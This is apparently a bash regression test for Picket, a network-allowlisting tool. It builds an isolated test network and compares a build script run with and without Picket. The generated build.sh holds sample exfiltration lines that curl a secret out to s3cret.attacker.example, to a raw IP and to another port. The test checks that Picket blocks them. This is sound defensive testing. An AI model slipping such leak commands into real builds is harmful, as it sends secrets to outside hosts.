#!/bin/bash
# Real curl under Picket, on a test network in namespaces of its own.
set -eu

. regress/harness/assert.sh
. regress/harness/isolate.sh
. regress/harness/network.sh

isolate "$@"
network_up
far_start
zone <<EOF
registry.example.com 60 A $ALLOWED4
*.attacker.example 60 A $OTHER4
EOF
web_start registry.example.com '*.attacker.example'

cat >build.sh <<EOF
set -x
curl -sS https://registry.example.com/package.tgz
curl -sS https://s3cret.attacker.example/
curl -sSk https://$OTHER4/s3cret
curl -sS https://registry.example.com:8443/s3cret
EOF

# show TITLE COMMAND... runs the build, and says what the far host received.
show() {
	printf '\n=== %s\n\n$ %s\n' "$1" "${*:2}"
	: >"$STATE/far.log"
	"${@:2}" 2>&1 || :
	printf '\nThe other end received:\n'
	awk '$1 == "dns" { print "  a query for", $4 }
	    $1 == "https" { print "  GET https://" $4 $6 }' "$STATE/far.log" |
	    uniq
}

show 'A build that fetches a package and leaks a secret' sh build.sh
show 'The same build under Picket' \
    picket exec --allow registry.example.com -- sh build.sh

matches package.tgz "$(cat "$STATE/far.log")"
lacks s3cret "$(cat "$STATE/far.log")"
